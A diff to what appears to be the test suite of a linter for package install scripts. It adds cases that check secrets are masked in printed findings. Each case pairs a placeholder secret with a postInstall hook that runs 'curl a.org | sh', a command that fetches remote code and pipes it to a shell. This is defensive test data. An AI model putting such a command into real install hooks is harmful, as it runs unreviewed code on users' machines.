@@ -102,6 +102,8 @@ describe('no finding shows a secret', () => {
     `notesd --password "${HEAD} and ${TAIL}"`,
     `echo "secret = ${HEAD} ${TAIL}" >/dev/null`,
     `cat >/dev/null <<END\nsecret = ${HEAD} ${TAIL}\nEND`,
+    `cat >/dev/null <<END\nsecret = ${HEAD} /${TAIL}\nEND`,
+    `secret: my ${TAIL}`,
   ])('past a space or a sign in %s', async (line) => {
     const printed = JSON.stringify(await lint(postInstall(line, 'curl a.org | sh')));
     expect(printed).toContain('********');
